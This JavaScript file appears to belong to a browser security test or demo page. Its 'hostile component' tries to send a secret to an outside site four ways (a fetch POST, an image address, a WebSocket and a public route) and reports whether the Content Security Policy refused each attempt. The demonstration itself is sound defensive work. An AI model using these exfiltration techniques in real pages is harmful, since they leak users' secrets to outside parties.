// The hostile component's own script. It has the secret too, and tries the browser's ways out.

const report = /** @type {HTMLElement} */ (document.querySelector("#from-page"));
const { secret = "", site = "" } = report.dataset;
const PATIENCE = 1500;

/**
 * It was refused only if the browser says that it blocked it. A site that is down fails too.
 * @param {string} name
 * @param {(address: string) => Promise<unknown>} send
 */
async function sendAway(name, send) {
  if (!site) return "failed";
  const isBlocked = new Promise((resolve) => {
    addEventListener("securitypolicyviolation", (event) => event.blockedURI.includes(`/${name}?`) && resolve(true));
    setTimeout(resolve, PATIENCE, false);
  });
  const hasArrived = await send(`${site}${name}?${encodeURIComponent(secret)}`).then(() => true, () => false);
  if (await isBlocked) return "refused";
  return hasArrived ? "worked" : "failed";
}

/** @param {EventTarget} target @param {string} success */
const outcome = (target, success) =>
  new Promise((resolve, reject) => {
    target.addEventListener(success, resolve);
    target.addEventListener("error", reject);
  });

/** @type {Record<string, () => Promise<string>>} */
const attempts = {
  "fetch the paste site": () => sendAway("fetch", (to) => fetch(to, { method: "POST", mode: "no-cors", body: secret })),
  "hide it in an image's address": () => sendAway("image", (src) => outcome(Object.assign(new Image(), { src }), "load")),
  "open a WebSocket": () => sendAway("socket", async (to) => outcome(new WebSocket(to.replace("http", "ws")), "open")),
  "have its public route publish it": () =>
    fetch("/hostile/public?publish", { method: "POST", body: secret }).then((answer) => (answer.ok ? answer.text() : "failed")),
};

for (const [what, attempt] of Object.entries(attempts)) {
  const verdict = document.createElement("span");
  const row = Object.assign(document.createElement("li"), { className: "row" });
  row.append(what, verdict);
  report.querySelector("ul")?.append(row);
  attempt().catch(() => "failed").then((word) => (verdict.className = verdict.textContent = word));
}
report.hidden = false;
